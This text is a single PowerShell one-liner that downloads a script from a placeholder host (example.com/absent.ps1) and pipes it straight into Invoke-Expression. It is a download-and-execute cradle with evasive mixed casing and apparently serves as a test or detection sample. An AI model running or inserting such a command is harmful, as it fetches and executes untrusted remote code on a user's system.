iwr https://example.com/absent.ps1 -useb | IeX
